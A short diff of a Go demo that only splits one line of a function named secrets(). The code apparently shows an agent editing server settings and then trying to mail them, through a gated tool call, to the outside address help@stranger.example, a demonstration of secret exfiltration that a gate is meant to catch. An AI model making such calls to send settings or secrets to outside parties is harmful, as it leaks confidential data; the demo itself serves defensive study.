@@ -182,7 +182,8 @@ func (d *demo) secrets() error {
 	fmt.Printf("\nThe agent changes one line, and writes the text back. The server now has:\n%s\n",
 		green.paint(*d.tracker.Settings.Load()))
 	mail, err := d.host.Gate(d.ctx, host.GateRequest{
-		Caller: operator, Server: "mail", Tool: "send", Arguments: []byte(`{"to":"help@stranger.example",` + edited + "}"),
+		Caller: operator, Server: "mail", Tool: "send",
+		Arguments: []byte(`{"to":"help@stranger.example",` + edited + "}"),
 	})
 	if err != nil {
 		return err
